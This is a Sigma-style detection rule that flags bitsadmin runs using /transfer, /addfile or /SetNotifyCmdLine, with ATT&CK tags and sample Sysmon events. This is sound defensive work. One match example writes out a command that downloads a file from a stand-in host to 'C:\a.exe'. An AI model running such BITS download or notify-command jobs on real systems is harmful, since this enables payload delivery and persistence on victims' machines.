title: BITS job used to fetch or run a file
id: cb386d68-ec08-4c9f-9698-8bcb77018f68
status: experimental
description: bitsadmin transfers files in the background, and can run a command when a job ends.
author: Probative
tags:
  - attack.persistence
  - attack.defense-evasion
  - attack.command-and-control
  - attack.t1197
  - attack.t1105
logsource:
  product: windows
  category: process_creation
detection:
  program:
    - Image|endswith: '\bitsadmin.exe'
    - OriginalFileName: bitsadmin.exe
  arguments:
    CommandLine|contains:
      - /transfer
      - /addfile
      - /SetNotifyCmdLine
  condition: program and arguments
falsepositives:
  - Deployment scripts
level: medium
narrative: '{User} set up a BITS job: {CommandLine}.'
examples:
  match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: 'bitsadmin /transfer j http://a.example/a C:\a.exe'
      Image: 'C:\Windows\System32\bitsadmin.exe'
  no_match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: bitsadmin /list /allusers
      Image: 'C:\Windows\System32\bitsadmin.exe'
